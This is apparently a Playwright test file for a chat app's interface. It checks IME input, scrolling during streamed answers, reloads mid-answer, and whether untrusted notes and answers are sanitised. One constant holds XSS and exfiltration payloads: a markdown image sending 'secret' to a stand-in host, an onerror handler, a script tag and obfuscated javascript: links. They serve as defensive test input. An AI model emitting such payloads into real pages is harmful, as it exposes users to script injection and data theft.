"""Faults that users of other chat apps have reported."""

import pytest
from playwright.sync_api import expect

from coldframe.testing import Gate, Step
from tests.support.people import note

pytestmark = pytest.mark.slow

HOSTILE = """
![secret](https://outside.invalid/?q=secret)

<img src="https://outside.invalid/raw" onerror="window.ran = true"><script>window.ran = true</script>

[Click me](javascript:window.ran=true) or [me](JaVa&#115;cript:window.ran=true)
"""


def test_the_enter_that_confirms_an_ime_composition_sends_nothing(board, model, open_space):
    model.script("はい")
    screen = open_space(board)
    screen.composer.fill("にほん")
    screen.composer.dispatch_event("keydown", {"key": "Enter", "isComposing": True})
    # Safari's order: the composition has already ended.
    screen.composer.dispatch_event("compositionend")
    screen.composer.dispatch_event("keydown", {"key": "Enter", "keyCode": 229})
    expect(screen.composer).to_have_value("にほん")

    screen.composer.fill("日本")
    screen.composer.dispatch_event("keydown", {"key": "Enter", "keyCode": 13})
    expect(screen.chat).to_contain_text("はい")
    expect(screen.chat.locator(".asked")).to_have_text(["日本"])


def test_a_reader_who_scrolls_up_stays_put_and_is_offered_a_way_down(board, model, open_space):
    reading = Gate()
    lines = [f"Line {number}.\n\n" for number in range(100)]
    model.script(Step(*lines[:60], reading, *lines[60:]))
    screen = open_space(board)
    screen.say("Go on at length")
    expect(screen.chat.get_by_text("Line 59.")).to_be_in_viewport()

    screen.chat.hover()
    screen.page.mouse.wheel(0, -5000)
    expect(screen.chat).to_have_js_property("scrollTop", 0)
    reading.open()
    expect(screen.chat).to_contain_text("Line 99.")
    expect(screen.button("Stop")).to_be_hidden()
    expect(screen.chat).to_have_js_property("scrollTop", 0)

    screen.button("Jump to latest").click()
    expect(screen.chat.get_by_text("Line 99.")).to_be_in_viewport()


def test_each_answer_appears_once_after_a_reload_during_the_second_turn(board, model, open_space):
    before_reload, after_reload = Gate(), Gate()
    model.script("The first answer.", Step("The second ", before_reload, "answer ", after_reload, "ends."))
    screen = open_space(board)
    answers = screen.turns.locator(".markdown")
    screen.say("One")
    expect(answers).to_have_text(["The first answer."])
    screen.say("Two")
    expect(answers).to_have_text(["The first answer.", "The second"])

    screen.page.reload()
    expect(answers).to_have_text(["The first answer.", "The second"])
    before_reload.open()
    expect(answers).to_have_text(["The first answer.", "The second answer"])
    after_reload.open()
    expect(screen.button("Stop")).to_be_hidden()
    expect(answers).to_have_text(["The first answer.", "The second answer ends."])


def test_an_answer_or_a_note_loads_nothing_from_outside_and_runs_no_script(board, model, open_space):
    board.create(
        note(HOSTILE, width=400, height=300),
        note(">" * 5000 + " deep", y=400),
        {"kind": "image", "url": "https://outside.invalid/image", "x": 450, "y": 0},
        {"kind": "video", "url": "https://outside.invalid/video", "x": 450, "y": 260},
        {"kind": "link", "url": "javascript:window.ran=true", "x": 450, "y": 520},
    )
    model.script(HOSTILE)
    # With the server's policy off, the page must be safe by itself. `visit` stops and reports any request.
    screen = open_space(board, bypass_csp=True)
    screen.say("Read the note")

    for place in (screen.chat, screen.board):
        expect(place).to_contain_text("<script>window.ran = true</script>")
        place.get_by_text("Click me").click()
        expect(place.locator("img, video, script, a:not([href^='https:'])")).to_have_count(0)
    assert screen.page.evaluate("window.ran") is None
